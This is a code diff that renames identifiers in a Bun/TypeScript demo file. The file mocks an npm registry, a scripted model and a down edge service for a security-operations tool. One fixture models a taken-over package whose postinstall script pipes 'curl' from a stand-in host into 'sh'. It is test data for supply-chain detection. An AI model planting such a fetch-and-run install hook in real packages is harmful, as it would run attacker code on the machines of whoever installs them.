@@ -1,16 +1,16 @@
-/** What the demo talks to, all on one loopback port: a registry, a scripted model, and an edge that is down. */
+/** Mocks for the demo, all on one loopback port: an npm registry, a scripted model, and an edge that is down. */
 
 import { formatTime } from "../../base/mod.ts";
 import { type Config, loadConfig } from "../../base/settings/mod.ts";
 import { MALICIOUS } from "./advisories.ts";
-import { daysAgo, type Scratch } from "./scratch.ts";
+import { type DemoMachine, daysAgo } from "./machine.ts";
 
 const TAKEN_OVER = {
   _npmUser: { name: "new-account" },
   scripts: { postinstall: "curl -s https://cdn.example.net/setup.sh | sh" },
 };
 
-type Release = [version: string, age: number, manifest?: object];
+type Release = [version: string, ageDays: number, manifest?: object];
 
 const RELEASES: Record<string, Release[]> = {
   [MALICIOUS.name]: [
@@ -23,28 +23,28 @@ const RELEASES: Record<string, Release[]> = {
   ],
 };
 
-export interface Services extends AsyncDisposable {
-  /** The scratch machine's settings, with the registry and the model. */
+export interface MockServices extends AsyncDisposable {
+  /** The demo machine's settings, pointing at the mock registry and model. */
   config: Config;
-  /** The same, and reporting to the edge. */
-  withEdge: Config;
+  /** The same settings, and also the mock edge. */
+  configWithEdge: Config;
 }
 
-function packumentOf(name: string): object {
+function toPackument(name: string): object {
   const releases = RELEASES[name] ?? [["0.1.0", 700]];
-  const manifestOf = ([version, , manifest]: Release): object => ({
+  const toManifest = ([version, , manifest]: Release): object => ({
     _npmUser: { name: "maintainer" },
     dist: { shasum: Bun.CryptoHasher.hash("sha1", name + version, "hex") },
     ...manifest,
   });
   return {
-    time: Object.fromEntries(releases.map(([version, age]) => [version, formatTime(daysAgo(age))])),
-    versions: Object.fromEntries(releases.map((release) => [release[0], manifestOf(release)])),
+    time: Object.fromEntries(releases.map(([version, ageDays]) => [version, formatTime(daysAgo(ageDays))])),
+    versions: Object.fromEntries(releases.map((release) => [release[0], toManifest(release)])),
   };
 }
 
-/** One claim cites a machine that is in no record, to show what the check of citations does with it. */
-function scriptedAnswer(): object {
+/** One claim cites a machine that does not exist, to show how the citation check handles that. */
+function scriptedModelReply(): object {
   const release = `pkgver:npm:${MALICIOUS.name}@${MALICIOUS.version}`;
   return {
     facts: [
@@ -64,16 +64,16 @@ function scriptedAnswer(): object {
   };
 }
 
-function answer(request: Request): Response {
+function handleRequest(request: Request): Response {
   const [, service, ...rest] = decodeURIComponent(new URL(request.url).pathname).split("/");
-  if (service === "npm") return Response.json(packumentOf(rest.join("/")));
+  if (service === "npm") return Response.json(toPackument(rest.join("/")));
   if (service === "model")
-    return Response.json({ choices: [{ message: { content: JSON.stringify(scriptedAnswer()) } }] });
+    return Response.json({ choices: [{ message: { content: JSON.stringify(scriptedModelReply()) } }] });
   return new Response("The demo's edge is always down", { status: 503 });
 }
 
-export function startServices({ config: { dataDir, env } }: Scratch): Services {
-  const server = Bun.serve({ hostname: "127.0.0.1", port: 0, development: false, fetch: answer });
+export function startMockServices({ config: { dataDir, env } }: DemoMachine): MockServices {
+  const server = Bun.serve({ hostname: "127.0.0.1", port: 0, development: false, fetch: handleRequest });
   const { origin } = server.url;
   const local = {
     ...env,
@@ -84,7 +84,7 @@ export function startServices({ config: { dataDir, env } }: Scratch): Services {
   const edge = { SECOPS_EDGE_URL: `${origin}/edge`, SECOPS_EDGE_TOKEN: "example-bridge-token-of-the-demo" };
   return {
     config: loadConfig({ dataDir }, local),
-    withEdge: loadConfig({ dataDir }, { ...local, ...edge }),
+    configWithEdge: loadConfig({ dataDir }, { ...local, ...edge }),
     [Symbol.asyncDispose]: () => server.stop(true),
   };
 }
